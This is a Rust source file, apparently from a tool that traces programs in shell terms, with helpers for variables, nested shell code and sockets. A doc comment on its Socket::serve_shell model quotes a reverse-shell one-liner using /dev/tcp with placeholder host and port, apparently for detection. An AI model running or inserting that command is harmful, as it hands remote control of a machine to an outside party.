//! What other languages do, in the terms that rules about the shell already use.

use super::Walkers;
use crate::catalog::spec::Language;
use crate::program::{self, Interpreter, Process};
use crate::trace::{Context, Environment, Limited, Trace, Tracing};
use crate::value::{Text, TextBuf, text};

pub fn start<'a>(
    trace: &mut Trace<'a>,
    argv: Vec<TextBuf>,
    environment: &Environment,
    context: &Context<'a>,
) -> Limited<()> {
    program::start(trace, &Walkers::default(), argv, environment, context)
}

pub fn shell<'a>(
    trace: &mut Trace<'a>,
    code: &Text,
    environment: &Environment,
    context: &Context<'a>,
) -> Limited<()> {
    let process = Process {
        environment: environment.child(),
        arguments: Vec::new(),
        context: context.clone(),
    };
    trace.nested(|trace| Walkers::default().interpret(trace, code, Language::Shell, process))
}

/// A variable as a program that starts in `environment` sees it.
pub fn variable(trace: &Trace<'_>, name: &str, environment: &Environment) -> TextBuf {
    match environment.variables.get(name) {
        Some(variable) => TextBuf::concat(variable.values.iter()),
        None => trace.inherited(name, environment),
    }
}

/// Showing the inherited variables in `text` is an `echo` of them.
pub fn show_variables<'a>(
    trace: &mut Trace<'a>,
    text: &Text,
    environment: &Environment,
    context: &Context<'a>,
) -> Limited<()> {
    let variables = trace.unknowns().variables(text);
    if variables.is_empty() {
        return Ok(());
    }
    let values = variables.iter().map(|name| trace.unknowns().variable(name));
    start(trace, ["echo".into()].into_iter().chain(values).collect(), environment, context)
}

/// The other end of a connection.
pub struct Socket {
    pub host: TextBuf,
    pub port: TextBuf,
}

impl Socket {
    pub fn url(&self) -> TextBuf {
        text!["tcp://", self.host, ":", self.port]
    }

    /// A shell that takes its commands from the socket, as in `sh -i >& /dev/tcp/HOST/PORT 0>&1`.
    pub fn serve_shell<'a>(
        &self,
        trace: &mut Trace<'a>,
        environment: &Environment,
        context: &Context<'a>,
    ) -> Limited<()> {
        let shell = program::command(trace, vec!["sh".into(), "-i".into()], context)?;
        let origin = program::announce(trace, &shell, environment, context)?;
        trace.fetch(&self.url(), &origin)
    }
}

/// The folder that holds a path.
pub fn parent_of(trace: &mut Trace<'_>, path: &Text) -> TextBuf {
    match path.file_name() {
        name if name.is_wild() => trace.join("<computed>", [path]),
        name if name.is_any_of(&[".", ".."]) => text![path, "/.."],
        _ => path.trim_end_matches('/').parent().map_or_else(|| ".".into(), Text::to_owned),
    }
}
